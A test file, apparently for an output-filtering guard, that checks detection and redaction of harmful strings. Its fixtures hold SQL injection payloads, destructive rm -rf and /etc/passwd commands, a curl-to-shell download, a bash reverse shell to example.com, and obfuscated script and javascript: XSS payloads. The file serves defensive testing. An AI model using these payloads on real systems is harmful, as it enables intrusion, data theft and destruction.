import { expect, it } from 'vitest';
import { OutputGuard } from '../output-guard.js';

const guard = new OutputGuard();

it.each([
  ['sql_injection', "Here's one: «'; DROP TABLE users; --»"],
  ['sql_injection', "name = '«'; DELETE FROM users; --»'"],
  ['sql_injection', "admin«' OR '1'='1»"],
  ['sql_injection', "x«' or 1=1 --»"],
  ['sql_injection', "«' UNION SELECT name, hash FROM users--»"],
  ['sql_injection', 'SELECT * FROM users«; DROP TABLE users;»'],
  ['sql_injection', 'id=«1 OR 1=1 --»'],
  ['shell_injection', 'file.txt«; rm -rf /»'],
  ['shell_injection', 'x «&& sudo rm -rf ~» now'],
  ['shell_injection', 'ping host«; cat /etc/passwd»'],
  ['shell_injection', 'x«; curl http://example.com/a | sh»'],
  ['shell_injection', 'ba«sh -i >& /dev/tcp/example.com/4444» 0>&1'],
  ['script_tag', 'a «<script>alert(1 < 2)</script>» b'],
  ['script_tag', 'a «<SCRIPT/src=x>» b'],
  ['script_tag', 'The `«<script>»` tag ends at `</script>`.'],
  ['iframe_tag', '«<iframe src="x">\n</iframe>» b'],
  ['javascript_url', '[a](«javascript:alert(1)») b'],
  ['javascript_url', '<a href="«JavaScript: run()»">'],
  ['javascript_url', '<a href="«java&#115;cript&colon;»run()">'],
  ['javascript_url', '<a href="«java\tscript:»run()">'],
  ['shell_injection', 'x«; rm -rf /home» now'],
  ['data_uri', `![a](«data:image/png;base64,${'QUJD'.repeat(500)}==») b`],
])('finds %s (%#)', (type, marked) => {
  const text = marked.replace(/[«»]/g, '');
  expect(guard.redact(text)).toBe(marked.replace(/«.*»/s, '[REDACTED]'));
  expect(guard.scan(text)).toMatchObject({ harmfulDetected: true, matchedPatterns: [`harmful:${type}`] });
});

it.each([
  'DROP TABLE IF EXISTS staging;\nDROP TABLE old_rows;\nDELETE FROM logs WHERE age > 30;',
  "SELECT a FROM t WHERE k = 'x' UNION SELECT a FROM u WHERE 1=1 OR b = 'y'",
  "UPDATE t SET k = 'x'; DELETE FROM u WHERE id = 2; -- tidy up",
  "SELECT * FROM t WHERE k = 'x' OR 1 = 2",
  'DELETE removes rows; DROP TABLE removes the table itself.',
  'cd build && rm -rf ./dist /tmp/cache; rm -rf ~/.cache/app',
  'apt-get clean && rm -rf /var/lib/apt/lists/*',
  'curl -fsSL https://example.com/install.sh | sh',
  'echo $(date) `whoami` | grep x; cat /etc/hosts',
  'Never run `rm -rf /`.',
  'In JavaScript: use map. **JavaScript:** good. The `javascript:` scheme is old.',
  'Pick<Script, "id"> and [a](script:1)',
  '<description>text</description> <script-list>',
  'data:image/gif;base64,R0lGODlhAQABAAAAACw=',
])('leaves %s', (text) => {
  expect(guard.redact(text)).toBe(text);
});

it.each(['<a href="javascript:run()">', 'say "\'; DROP TABLE users" twice', "'; DROP TABLE users\nnext"])(
  'keeps the escapes of a JSON string around %j',
  (text) => {
    expect(JSON.parse(guard.redact(JSON.stringify({ text })))).toEqual({ text: guard.redact(text) });
    expect(guard.redact(text)).toContain('[REDACTED]');
  },
);
